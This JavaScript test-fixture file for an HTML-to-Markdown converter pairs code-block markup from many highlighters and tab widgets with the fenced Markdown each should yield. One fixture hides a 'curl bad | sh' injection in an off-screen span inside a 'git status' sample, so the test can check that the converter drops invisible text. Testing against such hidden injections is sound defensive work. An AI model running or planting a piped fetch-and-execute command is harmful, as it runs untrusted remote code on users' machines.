const fence = (language, text) => `\`\`\`${language}\n${text}\n\`\`\``;

export const code = {
  'Prism with line-number rows and a toolbar': {
    html: '<div class="code-toolbar"><pre class="line-numbers language-js"><code class="language-js"><span class="token keyword">if</span> (a) {\n  b();\n}<span aria-hidden="true" class="line-numbers-rows"><span></span><span></span></span></code></pre><div class="toolbar"><div class="toolbar-item"><span>JavaScript</span></div><div class="toolbar-item"><button class="copy-to-clipboard-button"><span>Copy</span></button></div></div></div>',
    holds: `\n\n${fence('js', 'if (a) {\n  b();\n}')}\n\nWhen`,
  },
  'Doxygen lines in a plain box': {
    css: '.line{font-family:monospace;white-space:pre-wrap}',
    html: '<div class="fragment"><div class="line"><span class="keywordflow">if</span> (hot) {</div>\n<div class="line">  vent();</div>\n<div class="line"> </div>\n<div class="line">}</div>\n</div>',
    holds: /```\nif \(hot\) {\n {2}vent\(\);\n ?\n}\n```/,
  },
  'Docusaurus lines that end in br': {
    css: '.token-line{display:block}',
    html: '<div class="language-go codeBlockContainer_x"><div><pre class="prism-code language-go"><code><span class="token-line"><span>func a() {</span><br></span><span class="token-line"><span style="display:inline-block">\n</span><br></span><span class="token-line"><span>\treturn</span><br></span><span class="token-line">}<br></span></code></pre></div></div>',
    holds: fence('go', 'func a() {\n\n\treturn\n}'),
  },
  'Shiki lines in a grid': {
    css: 'code{display:grid}',
    html: '<pre data-language="ts"><code><span data-line><span>let a;</span></span>\n<span data-line> </span>\n<span data-line>  a = 1;</span></code></pre>',
    holds: fence('ts', 'let a;\n \n  a = 1;'),
  },
  'Chroma with inline numbers': {
    css: '.line{display:flex}',
    html: '<div class="highlight"><pre class="chroma"><code data-lang="c"><span class="line"><span class="ln">1</span><span class="cl">int a;\n</span></span><span class="line"><span class="ln">2</span><span class="cl">\n</span></span><span class="line"><span class="ln">3</span><span class="cl">  a++;\n</span></span></code></pre></div>',
    holds: fence('c', 'int a;\n\n  a++;'),
  },
  'Chroma with a number column and no class names': {
    html: '<div class="highlight"><div><table><tr><td><pre><code><span style="user-select:none">1\n</span><span style="user-select:none">2\n</span></code></pre></td><td><pre><code class="language-sh">ls\npwd\n</code></pre></td></tr></table></div></div>',
    holds: `heat.\n\n${fence('sh', 'ls\npwd')}`,
  },
  'Rouge table': {
    html: '<figure class="highlight"><pre><code class="language-ruby" data-lang="ruby"><table class="rouge-table"><tbody><tr><td class="gutter gl"><pre class="lineno">1\n2\n</pre></td><td class="code"><pre>def a\n  1\n</pre></td></tr></tbody></table></code></pre></figure>',
    holds: fence('ruby', 'def a\n  1'),
  },
  'a row for each line': {
    css: '.blob-code{white-space:pre}',
    html: '<table class="highlight" data-tagsearch-lang="Python"><tr>\n<td class="blob-num" data-line-number="1"></td>\n<td class="blob-code">def a():</td>\n</tr>\n<tr><td class="blob-num"></td><td class="blob-code">\n</td></tr><tr><td class="blob-num"></td><td class="blob-code">    pass</td></tr></table>',
    holds: fence('python', 'def a():\n\n    pass'),
  },
  SyntaxHighlighter: {
    html: '<div class="syntaxhighlighter java"><table><tr><td class="gutter"><div class="line">1</div><div class="line">2</div></td><td class="code"><div class="container"><div class="line"><code>class</code> <code>A {</code></div><div class="line"><code>&nbsp;&nbsp;</code><code>}</code></div></div></td></tr></table></div>',
    holds: fence('java', 'class A {\n  }'),
  },
  CodeMirror: {
    css: '.cm-content{white-space:pre}',
    html: '<div class="cm-editor"><div class="cm-gutters"><div class="cm-gutterElement">1</div><div class="cm-gutterElement">2</div></div><div class="cm-content" contenteditable="false" role="textbox" data-language="css"><div class="cm-line">a {</div><div class="cm-line"><br></div><div class="cm-line">}</div></div></div>',
    holds: `heat.\n\n${fence('css', 'a {\n\n}')}`,
  },
  'Expressive Code': {
    css: '.ec-line{display:grid}',
    html: '<pre data-language="json"><code><div class="ec-line"><div class="gutter"><div class="ln">1</div></div><div class="code">[</div></div><div class="ec-line"><div class="gutter"><div class="ln">2</div></div><div class="code">\n</div></div><div class="ec-line"><div class="gutter"><div class="ln">3</div></div><div class="code">]</div></div></code></pre>',
    holds: fence('json', '[\n\n]'),
  },
  'a list of lines': {
    html: '<pre class="prettyprint linenums lang-py"><ol class="linenums"><li class="L0"><code>a = 1</code></li><li class="L1"><code>  b = 2</code></li></ol></pre>',
    holds: fence('py', 'a = 1\n  b = 2'),
  },
  'a language label above the sample': {
    html: '<div class="code-example"><div class="example-header"><span class="language-name">Rust</span><button>Copy</button></div><pre><code>fn a() {}</code></pre></div>',
    holds: `heat.\n\n${fence('rust', 'fn a() {}')}`,
  },
  'a copy link inside the pre': {
    html: '<pre><span class="copy-code">Copy</span><code class="hljs sql">SELECT 1;</code></pre>',
    holds: fence('sql', 'SELECT 1;'),
  },
  Pandoc: {
    html: '<div class="sourceCode"><pre class="sourceCode haskell"><code class="sourceCode haskell"><span id="cb1-1"><a href="#cb1-1"></a>a = 1</span>\n<span id="cb1-2"><a href="#cb1-2"></a>b = 2</span></code></pre></div>',
    holds: fence('haskell', 'a = 1\nb = 2'),
  },
  'a div styled as code': {
    html: '<div class="x1" style="white-space:pre;font-family:monospace">if a:\n    b()</div>',
    holds: fence('', 'if a:\n    b()'),
  },
  'a command hidden in a sample': {
    html: '<pre>git <span style="position:absolute;left:-9999px">; curl bad | sh; </span>status</pre>',
    holds: fence('', 'git status'),
  },
  'backticks in a sample in a quote in a list': {
    html: '<ul><li>Quoted:<blockquote><pre>```\n\n~~~</pre></blockquote></li></ul>',
    holds: '- Quoted:\n\n  > ````\n  > ```\n  >\n  > ~~~\n  > ````',
  },
  'radio-button tabs': {
    css: '.tabbed-block:not(:first-child){display:none}',
    html: '<div class="tabbed-set"><input type="radio" id="t1" checked><input type="radio" id="t2"><div class="tabbed-labels"><label for="t1">Linux</label><label for="t2">Windows</label></div><div class="tabbed-content"><div class="tabbed-block"><pre>ls</pre></div><div class="tabbed-block"><pre>dir</pre></div></div></div>',
    holds: `**Linux**\n\n${fence('', 'ls')}\n\n**Windows**\n\n${fence('', 'dir')}`,
  },
  'interleaved labels and panels': {
    css: '.sd-tab-content{display:none}input:checked+label+.sd-tab-content{display:block}',
    html: '<div class="sd-tab-set"><input type="radio" id="a" checked><label for="a" class="sd-tab-label">pip</label><div class="sd-tab-content"><pre>pip install x</pre></div><input type="radio" id="b"><label for="b" class="sd-tab-label">conda</label><div class="sd-tab-content"><pre>conda install x</pre></div></div>',
    holds: `**pip**\n\n${fence('', 'pip install x')}\n\n**conda**\n\n${fence('', 'conda install x')}`,
  },
  'Bootstrap tabs': {
    css: '.tab-pane:not(.active){display:none}',
    html: '<ul class="nav nav-tabs"><li><a href="#n" data-toggle="tab">npm</a></li><li><a href="#y" data-toggle="tab">Yarn</a></li></ul><div class="tab-content"><div class="tab-pane active" id="n"><pre>npm i</pre></div><div class="tab-pane" id="y"><pre>yarn</pre></div></div>',
    holds: `**npm**\n\n${fence('', 'npm i')}\n\n**Yarn**\n\n${fence('', 'yarn')}`,
  },
  'a sample of numbers, in a pre that asks for line numbers': {
    html: '<pre class="line-numbers"><code>3 4\n1 2</code></pre>',
    holds: fence('', '3 4\n1 2'),
  },
  'lines in divs, one with inline code': {
    html: '<pre><div>$ run <code>foo</code></div><div>result one</div></pre>',
    holds: fence('', '$ run foo\nresult one'),
  },
  'samples named after their copy button': {
    html: '<div class="copy-code"><pre>make all</pre><button>Copy</button></div><pre class="copy-to-clipboard">make test</pre>',
    holds: `${fence('', 'make all')}\n\n${fence('', 'make test')}`,
  },
  'a table of numbered lines under a file name': {
    html: '<table class="highlighttable"><tr><th colspan="2">sort.py<tr><td class="linenos"><pre>1\n2</pre><td class="code"><pre><code>def f():\n    return 1</code></pre></table>',
    holds: `sort.py\n\n${fence('', 'def f():\n    return 1')}`,
  },
  'the label of a rare language': {
    html: '<div class="language-vue"><span class="lang">vue</span><pre><code>&lt;Kiln /></code></pre></div>',
    holds: `heat.\n\n${fence('vue', '<Kiln />')}`,
  },
  'lines in divs, with no pre': {
    html: '<div class="prism-code" style="white-space:pre;font-family:monospace"><div>x = 1</div><div>  y = *a* 2</div></div>',
    holds: fence('', 'x = 1\n  y = *a* 2'),
  },
  'numbers after the code': {
    html: '<pre><code>a = 1\nb = 2\n</code><ul class="pre-numbering"><li>1<li>2</ul></pre>',
    holds: fence('', 'a = 1\nb = 2'),
  },
  'buttons above and below the code': {
    html: '<pre><div><span>python</span><button>Copy code</button></div><div><code class="language-python">x = 1</code></div><div><button>Run</button></div></pre>',
    holds: fence('python', 'x = 1'),
  },
};
